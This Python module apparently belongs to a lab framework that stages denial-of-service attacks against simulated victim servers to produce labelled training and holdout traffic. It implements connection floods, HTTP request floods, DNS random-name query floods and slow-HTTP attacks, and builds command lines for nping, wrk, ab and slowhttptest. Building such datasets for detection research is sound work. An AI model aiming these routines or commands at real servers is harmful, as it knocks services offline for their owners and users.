"""Denial of service over real connections: too many of them, too many requests, or too slow."""

import socket
import time
from collections.abc import Iterable, Iterator
from contextlib import suppress

from lab.catalogue import scenario
from lab.clients.http import FORM, Http
from lab.clients.packets import dns_query, udp
from lab.clients.sockets import connect, each, each_pausing, knock, paced
from lab.network import Side
from lab.scenarios.floods import Flood
from lab.scenarios.staging import stage
from lab.scene import Dice, Scene
from lab.servers.data import dns
from lab.servers.simple import greet
from lab.servers.web import LARGE_FILE, web


@scenario(train=6, holdout=1, heavy=True, threads=100)
def connection_flood(scene: Scene) -> None:
    """Completes handshakes and says nothing: holds the connections, or drops them at once."""
    dice = scene.dice
    scene.v6 &= not scene.holdout
    sources = scene.cycle([1, 1, 1, dice.size(5, 100)])
    attacker, victim = scene.client(sources, scattered=True), scene.server()
    port = scene.port(dice.choice([80, 80, 22, 25]))
    if port in (22, 25):
        greet(victim, port)
    else:
        web(scene, victim, port)
    holds = scene.variant % 2 == 1
    rate = dice.scale(60 if holds else 200, 1500)
    count = int(min(rate * dice.uniform(8, 20), 1500 if holds else 6000))
    stage(scene, "dos", attacker, victim, count / rate + 20 * holds)
    if scene.holdout:
        options = f"--tcp-connect -H -p {port} -c {count} --rate {min(rate, 900):.0f}"
        attacker.run(f"nping {options} {victim.address}", says="Nping done")
        return
    reset, end = dice.chance(0.5), time.monotonic() + count / rate + 20

    def one(dice: Dice) -> Iterator[float]:
        source = dice.choice(attacker.addresses)
        if holds:
            with connect(source, (victim.address, port)):
                yield end - time.monotonic()
        else:
            knock(source, (victim.address, port), 5, reset)

    with attacker.entered():
        each_pausing(count, rate, dice, one, workers=150)


@scenario(train=8, holdout=4, heavy=True, threads=150)
def request_flood(scene: Scene) -> None:
    """The same request again and again, on new connections or on a few that stay open."""
    dice = scene.dice
    keeps_alive = scene.variant % 4 in (1, 2)
    if scene.holdout:
        # The round trip is what bounds these tools' rate.
        scene.v6, scene.far_side, scene.round_trip = False, Side.CLIENT, dice.uniform(0.04, 0.1)
    sources = scene.by_split(scene.cycle([1, 1, dice.size(8, 150)]), 1)
    attacker, victim = scene.client(sources, scattered=True), scene.server()
    tls = scene.variant in (4, 5)
    port = scene.port(443 if tls else 80)
    web(scene, victim, port, tls)
    path, rate = dice.choice(["/", "/", "/3", "/20"]), dice.scale(200, 1500)
    count = int(min(rate * dice.uniform(8, 20), 2500 if tls else 6000))
    stage(scene, "dos", attacker, victim, count / rate)
    if scene.holdout:
        url, workers = f"http://{victim.address}:{port}{path}", dice.randint(40, 120)
        if scene.variant == 1:
            attacker.run(f"wrk -t 1 -c {workers} -d 8s {url}", says="Requests/sec")
        else:
            attacker.run(f"ab -q -r {'-k' * keeps_alive} -n {count} -c {workers} {url}")
        return
    busts_cache = dice.chance(0.4)
    requests = count // dice.size(20, 200) if keeps_alive else 1
    agent = f"Host: www.lab.test\r\nUser-Agent: {dice.word(5, 80)}\r\n"

    def one(_: int, dice: Dice) -> None:
        with Http(dice.choice(attacker.addresses), (victim.address, port), dice, tls) as http:
            http.headers = agent
            for _ in range(requests):
                http.request(path + (f"?{dice.word(6, 12)}" if busts_cache else ""))

    with attacker.entered():
        each(range(count // requests), rate / requests, dice, one, at_once=200)


@scenario(train=8, heavy=True)
def request_storm(scene: Scene) -> None:
    """A request flood at full speed. Requests are made up ahead, so that the script keeps up."""
    dice = scene.dice
    scene.round_trip = 0
    attacker = scene.client(scene.cycle([1, 1, dice.size(10, 200)]), scattered=True)
    victim = scene.server()
    target = victim.address, scene.port(80)
    web(scene, victim, target[1], False)
    rate, count, workers = dice.scale(1000, 5000), 12_000, 8
    per_connection = dice.size(20, 200) if scene.variant % 2 else 1
    longest = 10 if scene.variant % 4 == 3 else 8
    requests = [
        f"HEAD /?{dice.word(8, longest)} HTTP/1.1\r\nHost: www.lab.test\r\n\r\n".encode()
        for _ in range(100)
    ]
    stage(scene, "dos", attacker, victim, count / rate)

    def worker(_: int, dice: Dice) -> None:
        turns = range(count // per_connection // workers)
        for _ in paced(turns, rate / per_connection / workers, dice):
            with connect(dice.choice(attacker.addresses), target) as connection:
                for request in dice.choices(requests, k=per_connection):
                    connection.sendall(request)
                    connection.recv(65536)

    with attacker.entered():
        each(range(workers), rate, dice, worker)


@scenario(train=8, holdout=1, heavy=True)
def query_flood(scene: Scene) -> None:
    """A thousand DNS queries a second or more, for random names that do not exist."""
    dice = scene.dice
    flood = Flood.draw(scene, scene.cycle([1, 3000, 1, 20]), one_flow=scene.variant % 4 > 1)
    flood.rate = dice.scale(1000, 8000)
    flood.count = int(min(flood.rate * 10, 16_000))
    dns(scene, flood.victim)
    target, shortest = (flood.victim.address, 53), dice.choice([12, 4])

    def query(_: int) -> Iterable[bytes]:
        name = f"{dice.word(shortest, 12)}.x.test"
        return udp(flood.source(), target, dns_query(dice, name), dice)

    flood.send(query)


@scenario(train=9, holdout=3, slow=True, threads=80)
def slow_http(scene: Scene) -> None:
    dice = scene.dice
    kind = scene.cycle(["headers", "body", "read"])
    scene.v6 &= not scene.holdout
    sources = dice.size(4, 30) if scene.variant in (6, 7) else 1
    attacker, victim = scene.client(sources, scattered=True), scene.server()
    tls = scene.variant in (3, 7)
    port = scene.port(443 if tls else 80)
    web(scene, victim, port, tls)
    victim.tune("ipv4/tcp_wmem", "4096 16384 65536")
    count, rate = dice.size(80, 400 if kind == "read" else 900), dice.scale(20, 300)
    interval, seconds = dice.uniform(3, 15), dice.randint(50, 110)
    stage(scene, "dos", attacker, victim, seconds)
    if scene.holdout:
        mode = {"headers": "-H", "body": "-B -s 8192", "read": "-X -w 256 -y 1024 -n 5 -z 32"}[kind]
        path = {"headers": "", "body": "app/api", "read": LARGE_FILE}[kind]
        options = f"{mode} -c {count} -r {rate:.0f} -i {interval:.0f} -l {seconds} -p 100"
        attacker.run(
            f"slowhttptest {options} -u http://{victim.address}:{port}/{path}",
            ok=(0, 255),
            says="Test ended",
        )
        return
    window = dice.size(512, 2048) if kind == "read" else 0
    end = time.monotonic() + seconds

    def hold(dice: Dice) -> Iterator[float]:
        source = dice.choice(attacker.addresses)
        with Http(source, (victim.address, port), dice, tls, window) as http:
            opening = {
                "headers": http.head(f"/?{dice.randrange(2000)}")[:-2],
                "body": http.head("/app/api", 10_000, FORM),
                "read": http.head(f"/{LARGE_FILE}"),
            }
            http.socket.sendall(opening[kind])
            with suppress(OSError):  # The server gives up on a stalled request.
                while time.monotonic() + interval < end:
                    yield interval
                    _trickle(kind, http.socket, dice)

    with attacker.entered():
        each_pausing(count, rate, dice, hold, workers=50)


def _trickle(kind: str, connection: socket.socket, dice: Dice) -> None:
    if kind == "read":
        connection.recv(32)
    else:
        piece = f"X-a: {dice.randrange(5000)}\r\n" if kind == "headers" else dice.word(1, 8)
        connection.sendall(piece.encode())
